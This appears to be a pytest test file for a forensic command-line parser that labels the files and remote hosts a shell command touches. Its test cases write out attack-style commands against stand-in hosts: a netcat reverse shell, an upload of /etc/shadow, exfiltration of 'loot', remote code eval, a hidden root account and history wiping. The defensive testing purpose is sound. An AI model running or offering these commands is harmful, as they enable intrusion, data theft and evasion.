import shlex

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from backtrail_ingest.logs.commands import archives, files, network, runners, system
from backtrail_ingest.logs.commands.programs import intent_of

NAMES = [name for it in (archives, files, network, runners, system) for names in it.PROGRAMS for name in names.split()]


def told(line, exe=None):
    """Such as `read a, write b, ←host:80`."""
    intent = intent_of(shlex.split(line), exe)
    words = [" ".join(filter(None, (it.use, it.source, it.path))) for it in intent.effects]
    words += [f"{'←' * it.receives}{'→' * it.sends}{it.host}:{it.port}" for it in intent.remotes]
    words += [f"run {' '.join(command.argv)}" for command in intent.commands]
    return ", ".join(words)


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("curl -fsSLo /tmp/x http://192.0.2.1:8000/k", "write /tmp/x, ←192.0.2.1:8000"),
        ("curl -H 'Host: a.example' -O https://b.example/p/x.sh?v=1", "write x.sh, ←b.example:443"),
        ("curl -H Host: a.example http://b.example/", "←b.example:80"),
        ("curl b.example/x -o-", "←b.example:80"),
        ("curl -T /etc/shadow ftp://u:p@b.example/", "read /etc/shadow, →b.example:21"),
        ("curl -F 'f=@/tmp/a;type=x' http://[2001:db8::1]:81/", "read /tmp/a, →2001:db8::1:81"),
        ("curl -d a=b http://b.example/", "←→b.example:80"),
        ("curl --unix-socket /run/docker.sock http://localhost/info", ""),
        ("curl --version", ""),
        ("wget http://b.example/a%20b -P /tmp", "write /tmp/a b, ←b.example:80"),
        ("wget -qO- http://b.example/", "←b.example:80"),
        ("wget --post-file=/tmp/a http://b.example/", "read /tmp/a, →b.example:80"),
        ("busybox wget -q -O x b.example/x", "write x, ←b.example:80"),
        ("tftp -g -r bins/x 192.0.2.1", "write x, ←192.0.2.1:69"),
        ("nc -w 3 -e /bin/sh 192.0.2.1 4444", "←→192.0.2.1:4444"),
        ("nc -lvp 4444", ""),
        ("busybox ftpget -P 2121 192.0.2.1 bot x86", "write bot, ←192.0.2.1:2121"),
        ("ftpput 192.0.2.1 loot /tmp/a", "read /tmp/a, →192.0.2.1:21"),
        ("aria2c -d /tmp http://b.example/x", "write /tmp/x, ←b.example:80"),
        ("lwp-download http://b.example/x /tmp/y", "write /tmp/y, ←b.example:80"),
        ("sftp -P 23 bob@db1:/tmp", "←→db1:23"),
        ("aws --profile p s3 cp /tmp/a s3://loot/b", "read /tmp/a, →loot:443"),
        ("aws s3 ls s3://loot", ""),
        ("rclone --config c copy /srv mega:b", "read /srv, →mega:443"),
        ("gsutil cp gs://tools/x /tmp/y", "write /tmp/y, ←tools:443"),
        ("openssl s_client -quiet -connect 192.0.2.1:443", "←→192.0.2.1:443"),
        ("mysqldump -uroot -r /tmp/a.sql -h db1 shop", "write /tmp/a.sql, ←→db1:3306"),
        ("pg_dump -U fred -f /tmp/a.sql shop", "write /tmp/a.sql"),
        ("nmap -sS -oN /tmp/a 10.0.0.0/24", "write /tmp/a"),
        ("at -f /tmp/a now", "read /tmp/a, write /var/spool/cron/atjobs"),
        ("at -l", ""),
        ("split -b 1M -d a.tgz part", "read a.tgz, write part00"),
        ("cc1 -quiet a.c", "read a.c"),
        ("""python3 -c 'u.urlretrieve("http://b.example/z", "/tmp/z")'""", "write /tmp/z, ←b.example:80"),
        ("""php -r 'eval(file_get_contents("http://b.example/z"));'""", "←b.example:80"),
        ("nc -z 192.0.2.1 22", "192.0.2.1:22"),
        ("socat -u FILE:/tmp/a TCP4:192.0.2.1:9,retry=2", "read /tmp/a, →192.0.2.1:9"),
        ("ssh -i key bob@db1 -p 2222 ls -p 1", "read key, ←→db1:2222"),
        ("ssh -oPort=23 -l bob -- 192.0.2.1 scp -t .", "←→192.0.2.1:23"),
        ("scp -P 23 a b bob@db1:/tmp", "read a, read b, →db1:23"),
        ("scp db1:/etc/passwd ./a:b", "write ./a:b, ←db1:22"),
        ("rsync -az -e 'ssh -p 23' /srv/ db1:backup", "read /srv/, →db1:23"),
        ("git clone --depth 1 https://b.example/u/kit.git", "write kit, ←b.example:443"),
        ("cp -t /opt a b", "read a, read b, write /opt/a, write /opt/b"),
        ("mv -f a b", "rename a b"),
        ("ln a b", "link a b"),
        ("ln -sf /dev/null .bash_history", "create .bash_history"),
        ("install -m 4755 a b", "read a, write b, chmod b"),
        ("dd if=a of=b bs=1", "read a, write b"),
        ("tee -a a -", "write a"),
        ("rm -rf -- -a b", "unlink -a, unlink b"),
        ("shred -n 3 -u a", "write a, unlink a"),
        ("chmod -R -x a", "chmod a"),
        ("chown -R bob:bob a", "chown a"),
        ("chattr +i a", "setxattr a"),
        ("touch -r /bin/ls a", "setxattr a"),
        ("sed -i.bak -e s/a/b/ a", "read a, write a"),
        ("sed -i s/a b/c/ /etc/a", "read /etc/a, write /etc/a"),
        ("grep -A 3 root a b", "read a, read b"),
        ("tail -n 5 a", "read a"),
        ("vim +3 -c wq a", "read a, write a"),
        ("gcc -shared -fPIC -O2 -o a.so a.c -ldl", "read a.c, write a.so"),
        ("openssl enc -aes-256-cbc -in a -out b -k x", "read a, write b"),
        ("gpg -c --passphrase x a", "read a, write a.gpg"),
        ("tar czf a.tgz -C /srv data", "read /srv/data, write a.tgz"),
        ("tar --extract --file=a.tgz", "read a.tgz, unpack ."),
        ("zip -r -P x a /srv -x b", "read /srv, write a.zip"),
        ("gzip -d a.gz", "read a.gz, write a, unlink a.gz"),
        ("crontab -u bob jobs", "read jobs, write /var/spool/cron/crontabs/bob"),
        ("useradd -o -u 0 eve", "write /etc/passwd, write /etc/shadow, write /etc/group"),
        ("usermod -aG sudo eve", "write /etc/group"),
        ("systemctl enable --now a", "create /etc/systemd/system/multi-user.target.wants/a.service"),
        ("systemctl status a", ""),
        ("insmod a.ko x=1", "load a.ko"),
        ("python3.11 -u a.py -c x", "load a.py"),
        ("""python3 -c 's.connect(("192.0.2.1",4444))'""", "←→192.0.2.1:4444"),
        ("""perl -e 'use Socket;$i="192.0.2.1";$p=4444;connect(S,$a)'""", "←→192.0.2.1:4444"),
        ("tcpdump -ni eth0 -w a port 21", "write a"),
        ("bash -x a.sh", "load a.sh"),
        ("sh -c cat a; id", "run cat a, run id"),
        ("sh -c 'cat $1' sh a", "run cat \0"),
        ("/lib64/ld-linux-x86-64.so.2 --library-path /a /bin/cat b", "load /bin/cat, read b"),
        ("sudo -u bob A=1 cat -n a", "run cat -n a"),
        ("sudo -l cat a", ""),
        ("timeout -s KILL 5 id", "run id"),
        ("docker run --rm -v /:/mnt alpine chroot /mnt sh", "run chroot /mnt sh"),
    ],
)
def test_a_command_line_states_its_files_and_hosts(line, expected):
    assert told(line) == expected


def test_the_program_decides_and_not_the_name_that_it_was_given():
    assert told("[kworker/0] -o a http://b.example/", "/usr/bin/curl") == "write a, ←b.example:80"
    assert told("rm a", "/usr/bin/cat") == "read a"
    assert told("insmod a.ko", "/usr/bin/kmod") == "load a.ko"
    assert intent_of(["unheard-of", "a"]) is None


WORDS = st.sampled_from(["-", "--", "", "-c", "-o", "-x", "a", ":", "@", "http://[", "a://b:c", "run", "clone", "²"])


@settings(max_examples=40, derandomize=True, deadline=None)
@given(st.lists(WORDS | st.text(max_size=6), max_size=5))
def test_any_arguments_give_an_intent(words):
    assert all(intent_of([name, *words]) is not None for name in NAMES)
